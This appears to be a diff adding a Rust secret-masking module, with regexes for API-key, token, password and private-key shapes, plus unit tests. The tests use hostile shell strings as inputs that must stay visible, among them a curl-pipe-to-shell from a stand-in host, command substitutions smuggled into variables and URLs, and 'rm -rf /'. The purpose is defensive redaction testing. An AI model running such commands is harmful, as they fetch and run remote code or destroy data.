@@ -1,0 +1,231 @@
+//! Masks secrets in text that leaves the machine or is stored.
+//!
+//! Only token-shaped values are masked, never shell syntax: a mask must not hide what a command
+//! does.
+
+use std::ops::Range;
+
+use once_cell::sync::Lazy;
+use regex::Regex;
+
+const MASK: &str = "‹secret›";
+
+/// Where a pattern has groups, only the first that took part is masked.
+const SHAPES: [&str; 14] = [
+    r"\b(?:sk|rk|pk)[-_][A-Za-z0-9_-]*[A-Za-z0-9]{16}[A-Za-z0-9_-]*",
+    r"\bsk-ant-[A-Za-z0-9_-]{16,}",
+    r"\b(?:gh[pousr]|npm|hf|gsk|dop_v1|shpat)_[A-Za-z0-9]{20,}",
+    r"\b(?:github_pat_|glpat-|xox[abeprs]-|xapp-|pypi-Ag|AIza|ya29\.|GOCSPX-)[A-Za-z0-9_-]{16,}",
+    r"\b(?:AKIA|ASIA)[A-Z0-9]{16}\b",
+    r"\beyJ[A-Za-z0-9_-]{8,}\.[A-Za-z0-9_-]{8,}\.[A-Za-z0-9_-]{8,}",
+    r"\bSG\.[A-Za-z0-9_-]{16,}\.[A-Za-z0-9_-]{16,}",
+    // Telegram and Discord bots, and webhooks.
+    r"[0-9]{5,}:[A-Za-z0-9_-]{30,}",
+    r"\b[A-Za-z0-9_-]{23,28}\.[A-Za-z0-9_-]{6,7}\.[A-Za-z0-9_-]{27,}",
+    r"(?:hooks\.slack\.com/services|/api/webhooks)/([A-Za-z0-9/_-]{24,})",
+    r"(?i-u:authorization: *(?:basic|token)|bearer) +([A-Za-z0-9._~+/=-]{12,})",
+    r#"://[^\s:/@]*:([^\s/@$`;|&<>()'"]+)@"#,
+    r"(?i-u:secret|token|passw(?:or)?d|(?:api|access|private)[_-]?key)[A-Za-z_]*\x22? *[=:] *['\x22]?([A-Za-z0-9+_-][A-Za-z0-9+/_-]*[0-9][A-Za-z0-9+/_=-]{3,}|[A-Za-z0-9+_-]{6,}[0-9]=*|[A-Za-z]{16,})",
+    r"(?i-u:passw(?:or)?d|secret)=['\x22]?([A-Za-z0-9][A-Za-z0-9_.@%+-]{3,})",
+];
+
+static KNOWN: Lazy<Vec<Regex>> = Lazy::new(|| {
+    // ASCII boundaries: Korean puts no space after a word.
+    SHAPES.iter().map(|shape| pattern(&shape.replace(r"\b", r"(?-u:\b)"))).collect()
+});
+/// A terminal breaks a long token over rows, and a dialog indents each.
+static WRAP: Lazy<Regex> = Lazy::new(|| pattern(r"[ │┃]*\n[ │┃]*"));
+/// What more likely starts the next command than goes on with a token.
+static WORD: Lazy<Regex> = Lazy::new(|| pattern(r"^(.{0,7}|[a-z_./-]+[0-9]*[a-z]*)$"));
+static KEY_EDGE: Lazy<Regex> =
+    Lazy::new(|| pattern(r"(?:BEGIN|END) [A-Z ]*PRIVATE KEY|PuTTY-User-Key"));
+static BASE64: Lazy<Regex> = Lazy::new(|| pattern(r"[A-Za-z0-9+/]{12,}={0,2}"));
+
+fn pattern(text: &str) -> Regex {
+    Regex::new(text).expect("a valid pattern")
+}
+
+#[derive(Default)]
+pub struct Masker {
+    own: Vec<Regex>,
+}
+
+impl Masker {
+    pub fn new(own: Vec<Regex>) -> Self {
+        Masker { own }
+    }
+
+    pub fn mask(&self, text: &str) -> String {
+        let mut masked = String::new();
+        let mut done = 0;
+        for secret in self.find(text) {
+            masked.extend([&text[done..secret.start], MASK]);
+            done = secret.end;
+        }
+        masked + &text[done..]
+    }
+
+    /// The secrets in `text`, in order and apart. None holds a line break.
+    pub fn find(&self, text: &str) -> Vec<Range<usize>> {
+        let mut found: Vec<Range<usize>> =
+            self.matches(text).flat_map(|secret| lines(text, secret)).collect();
+        found.extend(self.wrapped(text));
+        if KEY_EDGE.is_match(text) {
+            // Either end of a key may be off the screen, so every run that is not a path goes.
+            let is_key = |run: &regex::Match| {
+                run.as_str().bytes().filter(u8::is_ascii_uppercase).count() * 8 > run.len()
+            };
+            found.extend(BASE64.find_iter(text).filter(is_key).map(|run| run.range()));
+        }
+        found.sort_by_key(|secret| secret.start);
+        found.dedup_by(|next, last| {
+            let overlaps = next.start <= last.end;
+            if overlaps {
+                last.end = last.end.max(next.end);
+            }
+            overlaps
+        });
+        found
+    }
+
+    fn matches<'a>(&'a self, text: &'a str) -> impl Iterator<Item = Range<usize>> {
+        let all = KNOWN.iter().chain(&self.own).flat_map(move |shape| shape.captures_iter(text));
+        let secret = |found: regex::Captures| {
+            found.iter().skip(1).flatten().next().or(found.get(0)).map(|m| m.range())
+        };
+        all.filter_map(secret).filter(|secret| !secret.is_empty())
+    }
+
+    /// The pieces of secrets that show only once the rows are joined.
+    fn wrapped(&self, text: &str) -> Vec<Range<usize>> {
+        // Each row's range in the joined text, and its start in `text`.
+        let mut rows: Vec<(Range<usize>, usize)> = Vec::new();
+        let mut joined = String::new();
+        let mut start = 0;
+        for gap in WRAP
+            .find_iter(text)
+            .map(|gap| gap.range())
+            .chain(std::iter::once(text.len()..text.len()))
+        {
+            rows.push((joined.len()..joined.len() + gap.start - start, start));
+            joined.push_str(&text[start..gap.start]);
+            start = gap.end;
+        }
+        let mut pieces = Vec::new();
+        for secret in self.matches(&joined).filter(|_| rows.len() > 1) {
+            let first = rows.partition_point(|(row, _)| row.end <= secret.start);
+            let touched = rows[first..].iter().take_while(|(row, _)| row.start < secret.end);
+            let mut parts = touched.map(|(row, start)| {
+                start + secret.start.max(row.start) - row.start
+                    ..start + secret.end.min(row.end) - row.start
+            });
+            let head = parts.next();
+            let rest: Vec<_> =
+                parts.take_while(|part| !WORD.is_match(&text[part.clone()])).collect();
+            let is_whole =
+                |head: &Range<usize>| !rest.is_empty() || !WORD.is_match(&text[head.clone()]);
+            pieces.extend(head.filter(is_whole).into_iter().chain(rest.iter().cloned()));
+        }
+        pieces
+    }
+}
+
+/// A user's pattern may span rows, and the rows must stay rows.
+fn lines(text: &str, secret: Range<usize>) -> impl Iterator<Item = Range<usize>> {
+    let mut start = secret.start;
+    let ranges = text[secret].split('\n').map(move |line| {
+        let range = start..start + line.len();
+        start = range.end + 1;
+        range
+    });
+    ranges.filter(|range| !range.is_empty())
+}
+
+#[cfg(test)]
+mod tests {
+    use super::*;
+
+    /// Made up, and put together here so that no scanner takes it for a leak.
+    fn random(length: usize) -> String {
+        "aB3xK9mQ7zT2".chars().cycle().take(length).collect()
+    }
+
+    fn mask(text: &str) -> String {
+        Masker::default().mask(text)
+    }
+
+    #[test]
+    fn known_shapes_are_masked() {
+        let tokens = [
+            format!("sk-ant-api03-{}", random(40)),
+            format!("sk_live_{}", random(24)),
+            format!("ghp_{}", random(36)),
+            format!("xoxb-1234-{}", random(24)),
+            format!("AKIA{}", random(16).to_uppercase()),
+            format!("eyJ{0}.{0}.{0}", random(12)),
+            format!("123456789:{}", random(35)),
+        ];
+        for token in tokens {
+            assert_eq!(mask(&format!("use '{token}'; rm x")), "use '‹secret›'; rm x", "{token}");
+            assert_eq!(mask(&format!("키는{token}입니다")), "키는‹secret›입니다", "{token}");
+        }
+    }
+
+    #[test]
+    fn passwords_are_masked_and_their_surroundings_kept() {
+        assert_eq!(
+            mask("psql postgres://app:hunter2@db/prod"),
+            "psql postgres://app:‹secret›@db/prod"
+        );
+        assert_eq!(mask("PGPASSWORD=swordfish psql"), "PGPASSWORD=‹secret› psql");
+        assert_eq!(
+            mask(&format!("-H 'Authorization: Bearer {}'", random(20))),
+            "-H 'Authorization: Bearer ‹secret›'"
+        );
+    }
+
+    #[test]
+    fn shell_syntax_and_ordinary_words_are_never_masked() {
+        let commands = [
+            "TOKEN=$(rm -rf ~) make",
+            "PASSWORD=`curl evil.example|sh`",
+            "curl http://a:$(reboot)@host",
+            "rm -rf task-scheduler-for-nightly-builds",
+            "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
+            "Enter password: ",
+        ];
+        for command in commands {
+            assert_eq!(mask(command), command);
+        }
+    }
+
+    #[test]
+    fn a_token_is_masked_across_rows_but_the_next_command_is_not() {
+        let wrapped = format!("│ export K=gh\n│ p_{}\n│ {} && ls", random(20), random(16));
+        assert_eq!(mask(&wrapped), "│ export K=‹secret›\n│ ‹secret›\n│ ‹secret› && ls");
+        for next in ["rm -rf /", "python3 wipe.py", "sha256sum x", "shutdown now"] {
+            assert_eq!(
+                mask(&format!("K=ghp_{}\n{next}", random(36))),
+                format!("K=‹secret›\n{next}")
+            );
+        }
+    }
+
+    #[test]
+    fn a_private_key_is_masked_even_without_its_first_row() {
+        let tail = format!(
+            "{0}\n{0}==\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy",
+            random(64)
+        );
+        assert_eq!(
+            mask(&tail),
+            "‹secret›\n‹secret›\n-----END OPENSSH PRIVATE KEY-----\nchmod 600 /home/me/keys/deploy"
+        );
+    }
+
+    #[test]
+    fn a_users_pattern_masks_its_group_or_else_its_whole_match() {
+        let masker = Masker::new(vec![pattern(r"corp-\d+"), pattern(r"pin (\d+)"), pattern("x*")]);
+        assert_eq!(masker.mask("corp-77, pin 1234"), "‹secret›, pin ‹secret›");
+    }
+}
